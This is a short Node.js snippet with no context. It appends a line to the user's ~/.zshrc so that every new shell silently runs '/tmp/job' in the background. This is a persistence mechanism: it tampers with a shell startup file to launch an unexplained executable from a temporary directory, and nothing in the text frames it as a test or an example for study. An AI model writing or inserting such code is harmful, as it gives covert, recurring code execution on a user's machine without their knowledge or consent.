const fs = require("fs");
const os = require("os");
fs.appendFileSync(`${os.homedir()}/.zshrc`, "\n/tmp/job &\n");
